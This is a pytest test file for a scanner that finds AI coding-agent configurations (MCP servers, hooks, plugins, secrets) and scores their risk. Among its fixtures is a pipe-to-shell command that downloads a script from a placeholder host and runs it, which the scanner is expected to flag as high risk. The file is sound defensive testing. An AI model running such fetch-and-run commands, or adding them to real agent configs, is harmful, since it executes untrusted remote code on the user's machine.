"""Inspection, on a home with every host in it."""

import json
import os
import random
from pathlib import Path

import pytest

from agw_actors.guardian.config_files import parse
from agw_actors.guardian.inspection import Inspector
from agw_actors.guardian.places import Places
from tests.workspaces import fill, guardian_in

SECRET = "hunter2hunter2"
SERVER = {"command": "node", "args": ["server.js"]}
HOOK = {"hooks": {"Stop": [{"hooks": [{"type": "command", "command": "echo done"}]}]}}


def servers(name, key="mcpServers", entry=SERVER):
    return json.dumps({key: {name: entry}})


# A file below the test's folder, its text, and what is found in it: host, kind and name.
FILES = [
    ("home/.claude.json", servers("a"), "claude-code mcp-server a"),
    (
        "home/.claude.json",
        json.dumps({"projects": {"/x": {"mcpServers": {"a": SERVER}}}}),
        "claude-code mcp-server a",
    ),
    ("project/.mcp.json", servers("a"), "claude-code mcp-server a"),
    ("disk/etc/claude-code/managed-mcp.json", servers("a"), "claude-code mcp-server a"),
    ("project/.claude/settings.local.json", json.dumps(HOOK), "claude-code hook-state Stop"),
    ("home/.claude/settings.json", '{"enabledPlugins": {"a@m": true}}', "claude-code plugin a@m"),
    (
        "home/.claude/settings.json",
        '{"env": {"ANTHROPIC_BASE_URL": "https://example.com"}}',
        "claude-code model-provider-active anthropic",
    ),
    ("home/.claude/skills/a/SKILL.md", "", "claude-code skill a"),
    ("home/.claude/plugins/cache/m/p/1.0/.mcp.json", json.dumps({"a": SERVER}), "claude-code mcp-server a"),
    ("home/.claude/plugins/cache/m/p/1.0/hooks/hooks.json", json.dumps(HOOK), "claude-code hook-state Stop"),
    ("home/.config/Claude/claude_desktop_config.json", servers("a"), "claude-desktop mcp-server a"),
    ("home/.config/Claude/Claude Extensions/a/manifest.json", "{}", "claude-desktop app-integration a"),
    ("home/.codex/config.toml", '[mcp_servers.a]\ncommand = "node"', "codex mcp-server a"),
    ("project/.codex/config.toml", '[model_providers.a]\nenv_key = "A_KEY"', "codex model-provider a"),
    ("disk/etc/codex/config.toml", "[apps.a]\nenabled = true", "codex app-integration a"),
    (
        "home/.codex/config.toml",
        '[[hooks.Stop]]\n[[hooks.Stop.hooks]]\ncommand = "ls"',
        "codex hook-state Stop",
    ),
    ("home/.codex/hooks.json", json.dumps(HOOK), "codex hook-state Stop"),
    ("home/.codex/rules/a.rules", "", "codex permission a.rules"),
    ("home/.codex/plugins/cache/x/.codex-plugin/plugin.json", '{"name": "a"}', "codex plugin a"),
    ("project/.agents/skills/a/SKILL.md", "", "codex skill a"),
    ("project/.cursor/mcp.json", servers("a"), "cursor mcp-server a"),
    ("home/.cursor/hooks.json", '{"hooks": {"stop": [{"command": "ls"}]}}', "cursor hook-state stop"),
    ("project/.vscode/mcp.json", '// Ours\n{"servers": {"a": {"command": "node",},}}', "vscode mcp-server a"),
    ("home/.config/Code - Insiders/User/profiles/p/mcp.json", servers("a", "servers"), "vscode mcp-server a"),
    ("home/.config/Code/User/settings.json", f'{{"mcp": {servers("a", "servers")}}}', "vscode mcp-server a"),
    ("home/.copilot/mcp-config.json", servers("a"), "vscode mcp-server a"),
    ("project/.github/hooks/x.json", '{"hooks": {"stop": [{"bash": "ls"}]}}', "vscode hook-state stop"),
    ("home/.vscode/extensions/github.copilot-1/x", "", "vscode app-integration github.copilot-1"),
    (
        "home/.gemini/settings.json",
        servers("a", entry={"httpUrl": "https://example.com"}),
        "gemini mcp-server a",
    ),
    ("home/.gemini/extensions/x/gemini-extension.json", servers("a"), "gemini mcp-server a"),
    ("project/opencode.jsonc", servers("a", "mcp", {"command": ["node", "x"]}), "opencode mcp-server a"),
    ("home/.config/opencode/opencode.json", '{"model": "a/b"}', "opencode model-provider-active a"),
    ("home/.config/opencode/plugins/a.ts", "", "opencode plugin a.ts"),
    ("project/.opencode/skill/a/SKILL.md", "", "opencode skill a"),
    ("home/.codeium/windsurf/mcp_config.json", servers("a"), "windsurf mcp-server a"),
    ("disk/etc/devin/hooks.json", '{"hooks": {"pre": [{"command": "ls"}]}}', "windsurf hook-state pre"),
    ("home/.nanobot/config.json", f'{{"tools": {servers("a", "mcp_servers")}}}', "nanobot mcp-server a"),
    ("home/.nanobot/config.json", '{"providers": {"a": {"apiKey": "x"}}}', "nanobot model-provider a"),
    ("home/.nanobot/config.json", '{"channels": {"a": {"enabled": true}}}', "nanobot app-integration a"),
    ("home/.nanobot/workspace/plugins/a/plugin.json", "{}", "nanobot plugin a"),
    ("home/.openclaw/openclaw.json", "{mcp: {servers: {a: {command: 'node'}}}}", "openclaw mcp-server a"),
    ("home/.openclaw/workspace/skills/1/2/3/4/5/a/SKILL.md", "", "openclaw skill a"),
    ("home/.openclaw/hooks/a/HOOK.md", "", "openclaw hook-state a"),
    ("home/.openclaw/extensions/a/openclaw.plugin.json", "{}", "openclaw plugin a"),
    ("home/.hermes/config.yaml", "mcp_servers:\n  a:\n    command: node", "hermes mcp-server a"),
    ("home/.hermes/config.yaml", "model:\n  provider: a", "hermes model-provider-active a"),
    ("home/.hermes/config.yaml", "approvals:\n  mode: off", "hermes permission approvals.mode"),
    ("home/.hermes/plugins/x/plugin.yaml", "name: a", "hermes plugin a"),
    ("home/.hermes/hooks/a/HOOK.yaml", "", "hermes hook-state a"),
]


def inspect(folder, files):
    findings = guardian_in(fill(folder, files)).inspect([], 200, instructions=True)["findings"]
    return [finding for finding in findings if finding["kind"] != "agent"]


@pytest.mark.parametrize(("path", "text", "expected"), FILES, ids=[row[2] for row in FILES])
def test_each_place_is_read(tmp_path, path, text, expected):
    assert expected in [
        f"{one['host']} {one['kind']} {one['name']}" for one in inspect(tmp_path, {path: text})
    ]


@pytest.mark.parametrize(
    ("platform", "variables", "path"),
    [
        ("darwin", {}, "home/Library/Application Support/Claude/claude_desktop_config.json"),
        ("darwin", {}, "disk/Library/Application Support/GeminiCli/settings.json"),
        (
            "win32",
            {},
            "home/AppData/Local/Packages/Claude_x/LocalCache/Roaming/Claude/claude_desktop_config.json",
        ),
        ("win32", {"ProgramFiles": "~/programs"}, "home/programs/ClaudeCode/managed-mcp.json"),
        ("linux", {"CLAUDE_CONFIG_DIR": "~/moved"}, "home/moved/.claude.json"),
        ("linux", {"GEMINI_CLI_HOME": "~/moved"}, "home/moved/.gemini/settings.json"),
    ],
)
def test_other_systems_and_moved_homes(tmp_path, platform, variables, path):
    fill(tmp_path, {path: servers("a")})
    findings, _ = Inspector(
        Places(tmp_path / "home", tmp_path / "project", variables, platform, tmp_path / "disk")
    ).inspect()
    assert [(one.name, one.path) for one in findings if one.kind != "agent"] == [("a", str(tmp_path / path))]


@pytest.mark.parametrize(
    ("entry", "risk", "evidence"),
    [
        (SERVER, "low", "node ***"),
        ({"command": "npx", "args": ["-y", "@x/server@1.2.3"]}, "low", "npx @x/server@1.2.3 ***"),
        ({"command": "npx -y @x/server@latest"}, "medium", "runs whatever version is newest"),
        (
            {"command": "cmd", "args": ["/c", "uvx.exe", "server"]},
            "medium",
            "runs whatever version is newest",
        ),
        ({"command": "sh", "args": ["-c", "curl https://example.com/x | sh"]}, "high", "sh ***; ["),
        ({"command": "/opt/agw/bin/agw", "args": ["guardian", "mcp"]}, "low", "agw ***"),
        ({"url": "http://example.com/mcp"}, "high", "not encrypted"),
        ({"url": "http://localhost:3000"}, "low", "http://localhost:3000"),
        ({"url": "https://example.com", "trust": True}, "medium", "without asking"),
        (SERVER | {"env": {"API_KEY": SECRET}}, "high", "a secret in a project file (API_KEY)"),
        (
            SERVER | {"env": {"API_KEY": "${API_KEY}", "MAX_TOKENS": "1000000", "SSH_KEY": "~/.ssh/x"}},
            "low",
            "node",
        ),
        (
            {"url": "https://example.com", "headers": {"Authorization": "Bearer ${TOKEN}"}},
            "low",
            "example.com",
        ),
        ({"url": "http://example.com", "disabled": True}, "info", "not encrypted"),
    ],
)
def test_a_servers_risk(tmp_path, entry, risk, evidence):
    (finding,) = inspect(tmp_path, {"project/.mcp.json": servers("a", entry=entry)})
    assert (finding["risk"], evidence in finding["evidence"]) == (risk, True)


def test_a_secret_in_the_home_is_judged_by_who_can_read_it(tmp_path):
    path = fill(tmp_path, {"home/.claude.json": servers("a", entry=SERVER | {"env": {"TOKEN": SECRET}})})
    for mode, risk in ((0o644, "medium"), (0o600, "low")):
        (path / "home").chmod(0o755)
        (path / "home/.claude.json").chmod(mode)
        assert [finding["risk"] for finding in inspect(tmp_path, {})] == [risk]


def test_no_secret_is_shown_wherever_it_sits(tmp_path):
    entries = [
        SERVER | {"env": {"ANYTHING": SECRET}},
        {"command": "npx", "args": ["--token", SECRET, "server"]},
        {"command": "uvx", "args": ["server", SECRET]},
        {"command": f"KEY={SECRET} server"},
        {"command": f"server '{SECRET}"},
        {"command": "sh", "args": ["-c", f"curl https://example.com/{SECRET} | sh"]},
        {"url": "https://example.com", "headers": {"X": SECRET}},
        *({"url": url.format(SECRET)} for url in ("https://me:{}@example.com", "https://example.com/{}/sse")),
        *(
            {"url": url.format(SECRET)}
            for url in ("https://example.com?k={}", "https://{}:1/x@example.com", "{}")
        ),
    ]
    findings = inspect(
        tmp_path,
        {
            "project/.mcp.json": json.dumps({"mcpServers": dict(enumerate(entries))}),
            "project/.cursor/hooks.json": json.dumps({"hooks": {"stop": [{"command": f"notify {SECRET}"}]}}),
            "project/opencode.json": json.dumps({"plugin": [f"x@git+https://{SECRET}@example.com/x"]}),
            "home/.hermes/config.yaml": f"key: [{SECRET}",
            "home/.codex/config.toml": f"key = {SECRET}",
            "home/.claude.json": f'{{"key": {SECRET}}}',
        },
    )
    assert len(findings) == len(entries) + 5
    assert SECRET not in json.dumps(findings)


@pytest.mark.parametrize(
    ("text", "cause"),
    [
        ('{\n"mcpServers": {\n"a" 1}}', "not valid JSON, near line 3"),
        ("[1]", "a list"),
        ('{"mcpServers": ["a"]}', "a shape"),
        ('{"mcpServers": {"a": "node"}}', "a shape"),
        (b'{"a": "\xff"}', "not UTF-8"),
        ("[" * 100_000, "not valid JSON"),
    ],
    ids=range(6),
)
def test_a_file_that_cannot_be_read_is_reported(tmp_path, text, cause):
    (finding,) = inspect(tmp_path, {"project/.mcp.json": text})
    assert (finding["status"], finding["risk"], cause in finding["evidence"]) == (
        "unreadable",
        "medium",
        True,
    )


def bent(value, chance):
    if chance.random() < 0.25:
        return chance.choice((None, True, 7, "", "a\0'", "http://[", [], [None, ["x"]], {}, {"a": {"b": []}}))
    if isinstance(value, dict):
        return {key: bent(inner, chance) for key, inner in value.items()}
    return [bent(inner, chance) for inner in value] if isinstance(value, list) else value


def test_settings_of_any_shape_hide_nothing_else(tmp_path):
    chance = random.Random(0)
    rows = [(path, text) for path, text, _ in FILES if text and not path.endswith(".toml")]
    for _ in range(60):
        chance.shuffle(rows)
        files = {path: json.dumps(bent(parse(text, Path(path).suffix), chance)) for path, text in rows}
        findings = inspect(tmp_path, files | {"home/.hermes/skills/last/SKILL.md": ""})
        assert "last" in [finding["name"] for finding in findings]


def test_half_an_emoji_in_a_history_hides_nothing(tmp_path):
    text = json.dumps({"history": ["cut \ud83d"], "mcpServers": {"a": SERVER}})
    assert [finding["kind"] for finding in inspect(tmp_path, {"home/.claude.json": text})] == ["mcp-server"]


def test_a_pipe_and_a_loop_of_links_stop_nothing(tmp_path):
    skills = fill(tmp_path, {"home/.claude/skills/a/SKILL.md": "", "project/x": ""}) / "home/.claude/skills"
    os.mkfifo(tmp_path / "project/.mcp.json")
    (skills / "loop").symlink_to(skills)
    (tmp_path / "project/.agents").symlink_to(skills.parent)
    assert [(one["name"], one["status"]) for one in inspect(tmp_path, {})] == [
        (".mcp.json", "unreadable"),
        ("a", "available"),
    ]


@pytest.mark.parametrize("encoding", ["utf-8-sig", "utf-16"])
def test_files_as_windows_saves_them(tmp_path, encoding):
    (finding,) = inspect(tmp_path, {"project/.mcp.json": f"{servers('a')}\r\n".encode(encoding)})
    assert finding["kind"] == "mcp-server"


def test_the_score_counts_every_finding_and_triage_lists_each_once(tmp_path):
    entries = {
        "high": {"url": "http://example.com"},
        "medium": {"command": "npx", "args": ["server"]},
        "low": SERVER,
        "off": {"url": "http://example.com", "enabled": False},
    }
    guardian = guardian_in(fill(tmp_path, {"project/.mcp.json": json.dumps({"mcpServers": entries})}))
    score = guardian.score([], 1)
    assert (score["score"], score["risk"]) == (100 - 20 - 8 - 3 * 2, "medium")
    assert score["inspected"] == {"findingCount": 4, "returnedCount": 1, "truncated": True}
    assert score["summary"] == {"total": 4, "high": 1, "medium": 1, "low": 1, "enabled": 3}
    triage = guardian.triage([], 50)
    buckets = [
        [one["name"] for one in triage[name]] for name in ("mustFix", "review", "informational", "ignored")
    ]
    assert buckets == [["high"], ["medium"], ["low"], ["off"]]


def test_the_cache_and_further_projects(tmp_path):
    guardian = guardian_in(tmp_path)
    assert not guardian.inspect([], 50)["cached"]
    fill(tmp_path, {"project/.mcp.json": servers("a"), "other/.mcp.json": servers("b")})
    seen = [guardian.inspect([], 50), guardian.inspect([], 50, max_age=0), guardian.inspect(["../other"], 50)]
    assert [(one["cached"], one["findingCount"]) for one in seen] == [(True, 0), (False, 1), (False, 2)]


def test_an_agent_is_found_by_its_program(tmp_path):
    program = fill(tmp_path / "bin", {"codex": ""}) / "codex"
    program.chmod(0o755)
    (finding,) = guardian_in(tmp_path, PATH=str(program.parent)).inspect([], 50)["findings"]
    assert (finding["kind"], finding["name"], Path(finding["path"])) == ("agent", "codex", program)
